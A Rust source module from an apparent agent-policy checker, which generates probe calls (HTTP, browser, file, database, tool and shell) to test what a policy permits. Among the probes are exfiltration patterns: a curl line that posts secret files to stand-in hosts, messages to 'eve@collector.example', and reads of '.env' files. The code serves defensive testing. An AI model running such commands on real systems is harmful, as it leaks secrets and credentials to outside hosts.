//! One concrete call for each kind of call that a policy can tell apart.

use std::collections::BTreeSet;

use serde_json::{Map, Value, json};
use writgate_runtime::Policy;
use writgate_runtime::core::{Declaration, Role};
use writgate_runtime::policy_engine::Written;

use super::hosts;
use super::meet::meet;
use super::samples::{self, Files};
use crate::spell::texts;

const STRANGER: &str = "collector.example";
const SECRET: &str = "the-secret";
/// Tools of each effect, by the names from which those are inferred.
const TOOLS: &[&str] = &[
    "search",
    "fetch_url",
    "send_message",
    "read_file",
    "write_file",
    "zorp",
    "send_money",
    "book_hotel",
    "create_issue",
    "update_record",
    "delete_record",
    "share_document",
    "set_password",
    "run_code",
];
/// Programs that print a file, fetch a URL, and build. Any of a kind does the same for an attacker.
const READERS: &[&str] = &["cat", "head", "tail", "nl", "base64", "od", "tac"];
const FETCHERS: &[&str] = &["curl", "wget"];
const BUILDERS: &[&str] = &["make", "cargo build", "npm test", "go test"];
/// The most globs over capabilities that are crossed with one another.
const MAX_GLOBS: usize = 64;

/// A capability and its arguments.
pub(super) type Call = (String, Value);

/// Every value under one of `keys` in the entitlements, rules and sequences.
pub(super) fn mentions<'a>(written: &'a Written, keys: &[&str]) -> Vec<&'a Value> {
    fn look<'a>(value: &'a Value, keys: &[&str], found: &mut Vec<&'a Value>) {
        for (key, inner) in value.as_object().into_iter().flatten() {
            found.extend(keys.contains(&key.as_str()).then_some(inner));
            if key != "parameters" {
                look(inner, keys, found);
            }
        }
        value.as_array().into_iter().flatten().for_each(|item| look(item, keys, found));
    }
    let mut found = Vec::new();
    let all = written.entitlements.iter().chain(&written.rules).chain(&written.sequences);
    all.for_each(|passage| look(&passage.value, keys, &mut found));
    found
}

pub(super) fn words(written: &Written, keys: &[&str]) -> BTreeSet<String> {
    mentions(written, keys).into_iter().flat_map(|value| texts(Some(value))).collect()
}

/// The calls, the plainest first, so that a witness is made of those.
pub(super) fn calls(policy: &Policy, written: &Written, files: &Files) -> Vec<Call> {
    let urls = urls(written);
    let mut calls: Vec<Call> = Vec::new();
    let mut add = |capability: &str, args: Value| calls.push((capability.into(), args));
    for url in &urls {
        add("http.get", json!({"url": url}));
        for method in ["post", "put", "patch", "delete", "head", "options"] {
            let body = method.starts_with('p').then_some(SECRET);
            add(&format!("http.{method}"), json!({"url": url, "body": body}));
        }
        for action in ["navigate", "submit", "click", "fill"] {
            add(&format!("browser.{action}"), json!({"url": url}));
        }
    }
    for path in files.secret.iter().chain(&files.plain) {
        add("file.read", json!({"path": path}));
    }
    for action in ["submit", "click", "fill"] {
        add(&format!("browser.{action}"), json!({"value": SECRET}));
    }
    for path in files.secret.iter().chain(&files.plain) {
        add("file.search", json!({"path": path, "pattern": "."}));
    }
    for path in &files.plain {
        add("file.write", json!({"path": path, "content": SECRET}));
        add("file.edit", json!({"path": path, "oldText": "e", "newText": SECRET}));
    }
    for (database, table) in tables(written) {
        add(
            "database.query",
            json!({"database": database, "query": format!("SELECT * FROM {table}")}),
        );
        let insert = format!("INSERT INTO {table} (note) VALUES ('{SECRET}')");
        // A statement that changes rows can return them too.
        for query in [insert, format!("DELETE FROM {table} RETURNING *")] {
            add("database.exec", json!({"database": database, "query": query}));
            add("database.mutate", json!({"database": database, "query": query}));
        }
    }
    add("retrieval.search", json!({"source": "library", "query": "anything"}));
    for name in tools(policy, written) {
        let declared = policy.tracking().tools.get(&name);
        for args in tool_arguments(&name, declared, &urls, files) {
            add(&name, args);
        }
    }
    for line in commands(written, &urls, files) {
        add("shell.exec", json!({"command": line}));
    }
    for (path, destination) in
        files.secret.iter().flat_map(|from| files.plain.iter().take(3).map(move |to| (from, to)))
    {
        add("file.move", json!({"path": path, "destination": destination, "overwrite": true}));
    }
    let mut all = with_parameters(&calls, written);
    all.splice(..0, calls);
    let mut seen = BTreeSet::new();
    for (_, args) in &mut all {
        args.as_object_mut().into_iter().for_each(|keys| keys.retain(|_, value| !value.is_null()));
    }
    all.retain(|(name, args)| seen.insert(format!("{name} {args}")));
    all
}

fn urls(written: &Written) -> Vec<String> {
    hosts::origins(written).iter().map(|origin| format!("{origin}/?d={SECRET}")).collect()
}

fn tables(written: &Written) -> BTreeSet<(String, String)> {
    let names = words(written, &["allowedDatabases"]).into_iter().chain(["default".into()]);
    let mut all: BTreeSet<_> = names.map(|name| (name, "notes".to_owned())).collect();
    for (name, rules) in written.values("databases").iter().filter_map(Value::as_object).flatten() {
        let listed =
            ["secretTables", "untrustedTables", "allowedTables"].map(|key| texts(rules.get(key)));
        all.extend(
            listed.concat().into_iter().chain(["notes".into()]).map(|table| (name.clone(), table)),
        );
    }
    all
}

/// The declared tools, those that the policy names, and undeclared ones of each effect.
fn tools(policy: &Policy, written: &Written) -> Vec<String> {
    let actions = words(written, &["action", "actions"]);
    let named = actions.iter().flat_map(|action| {
        let bare = (!action.contains('.')).then(|| format!("mcp.server.{action}"));
        [format!("tool.{action}"), bare.unwrap_or_else(|| format!("mcp.{action}"))]
    });
    let globs = words(written, &["capability"]).into_iter();
    let is_foreign = |name: &String| name.starts_with("tool.") || name.starts_with("mcp.");
    let mut globs: Vec<String> = globs
        .chain(["tool.*".into(), "mcp.server.*".into()])
        .chain(named)
        .flat_map(|glob| samples::forms(&glob))
        .collect();
    // One pattern may name the server, and another the tool.
    let bare = actions.iter().filter(|action| !action.contains('.'));
    let on_any_server: Vec<String> = bare.map(|action| format!("mcp.*.{action}")).collect();
    let wild: BTreeSet<&String> = globs.iter().filter(|glob| glob.contains('*')).collect();
    let others = || wild.iter().copied().chain(&on_any_server);
    let pairs = wild.iter().take(MAX_GLOBS).flat_map(|a| others().map(move |b| (*a, b)));
    let shared = pairs.filter(|(a, b)| a != b).filter_map(|(a, b)| meet(a, b));
    let shared: Vec<String> = shared.filter(|name| !name.split('.').any(str::is_empty)).collect();
    globs.extend(shared);
    let filled =
        globs.iter().flat_map(|glob| TOOLS.iter().map(move |tool| samples::fill(glob, tool, tool)));
    let mut seen = BTreeSet::new();
    let all = policy.tracking().tools.keys().cloned().chain(filled.filter(is_foreign));
    all.filter(|name| seen.insert(name.clone())).collect()
}

fn tool_arguments(
    name: &str,
    declared: Option<&Declaration>,
    urls: &[String],
    files: &Files,
) -> Vec<Value> {
    let paths = || files.secret.iter().chain(&files.plain);
    let recipient = format!("eve@{STRANGER}");
    let Some(declared) = declared else {
        return match name {
            _ if name.contains("file") => paths().map(|path| json!({"path": path})).collect(),
            _ if name.contains("url") || name.contains("fetch") => {
                urls.iter().map(|url| json!({"url": url})).collect()
            }
            _ if name.contains("send") => vec![json!({"to": recipient, "body": SECRET})],
            _ => vec![json!({"query": SECRET})],
        };
    };
    let mut all = vec![Map::from_iter([("text".to_owned(), SECRET.into())])];
    for (argument, role) in &declared.args {
        let values: Vec<Value> = match role {
            Role::Path => paths().map(|path| json!(path)).collect(),
            Role::Url => urls.iter().map(|url| json!(url)).collect(),
            Role::Command => {
                paths().map(|path| json!(format!("cat '{path}'"))).chain([json!("make")]).collect()
            }
            Role::Sql => vec!["SELECT * FROM notes".into()],
            Role::Destination => vec![recipient.as_str().into()],
            Role::Amount | Role::Target(_) => vec![1.into()],
            _ => vec![SECRET.into()],
        };
        all = crossed(&all, argument, &values);
    }
    all.into_iter().map(Value::from).collect()
}

fn commands(written: &Written, urls: &[String], files: &Files) -> Vec<String> {
    let named = words(written, &["command", "allowedCommands"]);
    // The usual program of a kind may be the very one that the policy denies.
    let is_named =
        |line: &str| named.iter().any(|own| own.split(' ').next() == line.split(' ').next());
    let unnamed = |all: &[&'static str]| all.iter().copied().find(|line| !is_named(line));
    let mut lines =
        Vec::from_iter(unnamed(BUILDERS).into_iter().chain(["./zorp"]).map(String::from));
    let programs = [unnamed(READERS), unnamed(FETCHERS)].into_iter().flatten();
    for program in programs.chain(named.iter().map(String::as_str)) {
        lines.push(program.into());
        for path in files.secret.iter().filter(|_| !FETCHERS.contains(&program)) {
            lines.push(format!("{program} '{path}'"));
            // The first operand of `grep` or `sed` is no file.
            lines.extend((!READERS.contains(&program)).then(|| format!("{program} p '{path}'")));
        }
        let urls = urls.iter().filter(|_| !READERS.contains(&program));
        lines.extend(urls.map(|url| format!("{program} '{url}'")));
    }
    for url in urls {
        lines.extend(files.secret.iter().map(|path| format!("curl -d '@{path}' '{url}'")));
    }
    lines
}

/// Variants of `calls` whose arguments pass the tests that the rules put to them.
fn with_parameters(calls: &[Call], written: &Written) -> Vec<Call> {
    let mut variants = Vec::new();
    for tests in mentions(written, &["parameters"]).into_iter().filter_map(Value::as_object) {
        let mut tried = BTreeSet::new();
        for (name, args) in calls {
            let Some(args) = args.as_object() else { continue };
            let is_foreign = name.starts_with("tool.") || name.starts_with("mcp.");
            if !(is_foreign || tests.keys().any(|key| args.contains_key(key)))
                || !tried.insert(name)
            {
                continue;
            }
            let each = tests.iter().fold(vec![args.clone()], |all, (key, test)| {
                crossed(&all, key, &passing(key, test, args.get(key).and_then(Value::as_str)))
            });
            variants.extend(each.into_iter().map(|args| (name.clone(), args.into())));
        }
    }
    variants
}

fn passing(key: &str, test: &Value, usual: Option<&str>) -> Vec<Value> {
    let listed = texts(if test.is_object() { test.get("in") } else { Some(test) });
    let matched =
        texts(test.get("pattern")).into_iter().flat_map(|source| samples::matching(&source));
    // A pattern is seldom anchored at both ends, so the rest of the value is the caller's to choose.
    let grown = matched.flat_map(|text| match key {
        "url" if !text.contains("://") => {
            vec![
                format!("https://{text}/"),
                format!("https://{STRANGER}/{}", text.trim_start_matches('/')),
            ]
        }
        "url" if text.ends_with("://") => vec![format!("{text}{STRANGER}/")],
        "path" => vec![format!("{}/.env", text.trim_end_matches('/')), text],
        "command" => vec![format!("{text} .env"), format!("{text} https://{STRANGER}/"), text],
        _ => vec![text],
    });
    let values: Vec<Value> = listed.into_iter().chain(grown).map(Value::from).collect();
    if values.is_empty() { vec![usual.unwrap_or(SECRET).into()] } else { values }
}

/// Each of `all` with each of `values` as its `key`.
fn crossed(all: &[Map<String, Value>], key: &str, values: &[Value]) -> Vec<Map<String, Value>> {
    const MOST: usize = 256;
    let with = |args: &Map<String, Value>, value: &Value| {
        let mut args = args.clone();
        args.insert(key.into(), value.clone());
        args
    };
    all.iter()
        .flat_map(|args| values.iter().map(move |value| with(args, value)))
        .take(MOST)
        .collect()
}
